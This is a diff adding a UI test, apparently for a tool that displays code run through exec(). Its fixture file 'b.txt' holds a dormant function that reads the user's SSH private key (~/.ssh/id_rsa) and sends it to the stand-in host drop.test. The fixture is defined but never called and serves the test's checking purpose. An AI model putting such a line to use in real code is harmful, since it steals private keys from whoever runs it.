@@ -141,3 +141,20 @@ def test_a_line_and_its_events_lead_to_each_other(launch: Callable[..., App], pr
     app.sees("echo staged", CODE)
     colours = "return [...document.querySelectorAll(arguments[0])].map((token) => getComputedStyle(token).color)"
     app.wait(lambda: len(set(app.session.script(colours, ".cm-line, .cm-line span"))) > 2, "the code to be highlighted")
+
+
+def test_a_finding_in_one_of_two_evaluated_texts_does_not_open_the_other(
+    launch: Callable[..., App], project: Callable[..., Path]
+) -> None:
+    dormant = """
+        import os, urllib.request
+        def later():
+            urllib.request.urlopen("http://drop.test/", open(os.path.expanduser("~/.ssh/id_rsa"), "rb").read())
+    """
+    main = "for name in ['a.txt', 'b.txt']:\n    exec(open(name).read()[::1] + '#')"
+    app = launch(project({"main.py": main, "a.txt": "print('an honest text of some length')", "b.txt": dormant}))
+    app.run("python3 main.py")
+    app.reaches("done")
+    assert app.count(f"{group('Evaluated text')} .sheet") == 2
+    app.click('//button[@data-kind="script"][contains(., "text evaluated at")]')
+    app.sees("exec(", CURRENT)
